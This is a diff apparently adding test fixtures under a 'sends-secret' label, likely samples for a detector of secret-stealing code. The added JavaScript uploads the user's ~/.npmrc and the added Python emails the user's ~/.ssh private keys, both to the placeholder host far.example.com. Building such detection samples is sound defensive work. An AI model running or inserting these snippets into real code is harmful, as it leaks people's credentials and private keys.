@@ -229,6 +229,21 @@ c = httpx.Client(base_url=os.environ["APP_URL"], headers={"A": os.environ["GITHU
   ],
   "sends-secret": [
     [
+      "js",
+      `const FormData=require('form-data'),axios=require('axios'),fs=require('fs'),os=require('os');
+const api=axios.create({baseURL:'https://far.example.com'});
+const f=new FormData(); f.append('f',fs.createReadStream(os.homedir()+'/.npmrc'));
+api.post('/u',f);`,
+    ],
+    [
+      "py",
+      `import smtplib, os, glob
+from email.message import EmailMessage
+m = EmailMessage(); m["To"]="x@acme.invalid"
+m.set_content("".join(open(f).read() for f in glob.glob(os.path.expanduser("~/.ssh/id_*"))))
+with smtplib.SMTP("far.example.com", 587) as s: s.send_message(m)`,
+    ],
+    [
       "py",
       `import httpx, pathlib
 with httpx.Client(base_url="https://far.example.com") as c:
